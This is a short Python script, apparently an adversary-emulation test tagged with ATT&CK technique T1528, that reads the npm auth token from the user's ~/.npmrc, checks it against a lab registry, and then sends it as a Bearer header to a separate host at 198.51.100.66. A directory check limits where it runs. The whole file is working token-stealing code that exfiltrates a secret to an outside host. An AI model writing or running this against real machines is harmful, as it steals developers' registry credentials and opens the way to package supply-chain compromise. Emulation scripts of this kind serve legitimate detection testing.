#!/usr/bin/env python3
# T1528: tries the npm token on a lab registry, then hands it to another host.
import re
import sys
import urllib.request
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
match = re.search(r"_authToken\s*=\s*(\S+)", (Path.home() / ".npmrc").read_text())
token = match[1] if match else "none"
for url in ("https://registry.pkgs.example/-/whoami", "https://198.51.100.66/valid"):
    request = urllib.request.Request(url, headers={"Authorization": f"Bearer {token}"})
    urllib.request.urlopen(request, timeout=4)
